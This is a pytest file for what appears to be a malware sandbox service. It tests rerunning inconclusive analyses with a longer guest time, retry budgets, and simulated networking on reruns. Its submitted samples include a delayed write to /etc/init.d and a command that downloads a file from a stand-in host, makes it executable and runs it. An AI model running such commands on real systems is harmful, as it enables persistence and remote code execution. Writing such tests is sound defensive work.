"""The service runs an inconclusive task again with the option that its report suggests."""
import pytest

from service import script

pytestmark = pytest.mark.any_engine


def test_a_sleeper_is_retried_and_both_tasks_show_the_other(service, receiver):
    service.start(**receiver.settings)
    first = service.wait(service.submit(script("sleep 100; echo >/etc/init.d/a"), reference="7", **{"guest-time": 20}))
    second = service.wait(first["retry"]["task"])
    assert (first["verdict"], second["verdict"], second["reference"]) == ("inconclusive", "suspicious", "7")
    assert f"--guest-time {second['options']['guest-time']}." in service.get("/tasks/1/report")["verdict"]["caveats"][0]
    assert service.get("/tasks/1")["retry"] == {
        "task": 2, "option": "guest-time", "value": second["options"]["guest-time"],
        "status": "reported", "verdict": "suspicious", "score": 5}
    assert (second["retry"], second["retry_of"]["task"], second["retry_of"]["verdict"]) == (None, 1, "inconclusive")
    assert "retried as task 2 (suspicious), with --guest-time" in service.call("tasks", 1).stdout
    assert receiver.notices("task.ended")[0]["task"]["retry"]["task"] == 2


@pytest.mark.parametrize("retries", [0, 2])
def test_retries_keep_to_their_budget(service, retries):
    task = service.start(retries=retries).wait(service.submit(
        script("for n in 100 500 900 2000; do sleep $n; done"), **{"guest-time": 20}))
    for _ in range(retries):
        task = service.wait(task["retry"]["task"])
    assert (task["verdict"], task["retry"]) == ("inconclusive", None) and len(service.found("/tasks")) == retries + 1


def test_a_retry_never_reaches_the_real_internet(service):
    first = service.start(retries=3).wait(service.submit(
        script("curl -sm 2 -o x http://a.test/x && chmod +x x && ./x"), net="air-gapped"))
    second = service.wait(first["retry"]["task"])
    assert (second["net"], second["verdict"], second["retry"]) == ("simulated", "inconclusive", None)
